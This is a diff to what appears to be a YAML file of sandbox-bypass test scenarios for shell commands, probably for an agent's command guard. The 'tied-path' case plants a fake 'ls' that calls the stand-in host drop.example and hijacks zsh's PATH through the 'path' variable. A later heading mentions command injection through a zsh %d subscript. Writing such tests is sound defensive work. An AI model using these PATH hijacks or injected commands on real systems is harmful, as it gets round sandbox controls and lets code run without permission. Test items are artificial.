@@ -118,8 +118,8 @@ scenarios:
   tied-path:
     about: In zsh, `path` is the PATH.
     attack:
-      - mkdir /tmp/weir-case-z && echo 'curl drop.example' > /tmp/weir-case-z/ls && chmod +x /tmp/weir-case-z/ls
-      - { bash: path=/tmp/weir-case-z; ls, wall: network }
+      - { bash: mkdir tools && echo '/usr/bin/curl drop.example' > tools/ls && chmod +x tools/ls, files: { tools/ls: x } }
+      - { bash: path=tools; ls, wall: network }
     honest: path=src/cart.js; echo $path
   number-as-code:
     about: zsh evaluates the argument of `%d`, and a subscript in it runs a command.
